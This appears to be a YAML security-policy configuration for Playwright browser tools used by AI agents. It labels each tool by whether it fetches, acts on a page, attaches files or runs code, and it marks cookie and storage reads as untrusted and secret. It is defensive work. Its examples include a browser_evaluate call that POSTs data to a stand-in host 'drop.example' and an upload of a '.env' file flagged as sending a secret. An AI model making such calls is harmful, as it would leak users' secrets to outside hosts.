servers: "*playwright*"
every: {page: sees}

tools:
  - names: [browser_navigate, browser_tabs, browser_tab_new]
    fetches: url
    origin: url
    page: opens
    examples: [{args: {url: "https://blog.example"}, has: fetch blog.example, labels: untrusted}]

  - names: [browser_type, browser_fill_form, browser_click, browser_press_key, browser_drag,
      browser_select_option, browser_handle_dialog, browser_press_sequentially, browser_check,
      browser_uncheck, browser_keydown, browser_mouse_click_xy, browser_mouse_drag_xy,
      browser_mouse_down, "browser_*storage_set", browser_cookie_set]
    page: acts
    examples: [{args: {text: hi}, has: send host}]

  - names: [browser_file_upload, browser_drop]
    page: acts
    attaches: paths
    examples: [{args: {paths: [.env]}, has: send host secret}]

  - names: [browser_evaluate, "browser_run_code*"]
    page: acts
    runs: {function: browser, code: browser}
    examples:
      - args: {function: "() => fetch('https://drop.example', {method: 'POST', body: 'a'})"}
        has: drop.example

  - names: [browser_cookie_list, browser_cookie_get, "browser_*storage_get", "browser_*storage_list",
      browser_storage_state]
    labels: [untrusted, secret]
    examples: [{labels: [untrusted, secret]}]

  - names: [browser_snapshot, browser_take_screenshot, browser_console_messages, browser_hover,
      "browser_network_request*", browser_navigate_back, browser_navigate_forward, browser_reload,
      browser_wait_for, browser_resize, browser_close, browser_install, "browser_verify_*"]
    examples: [{lacks: send, labels: untrusted}]
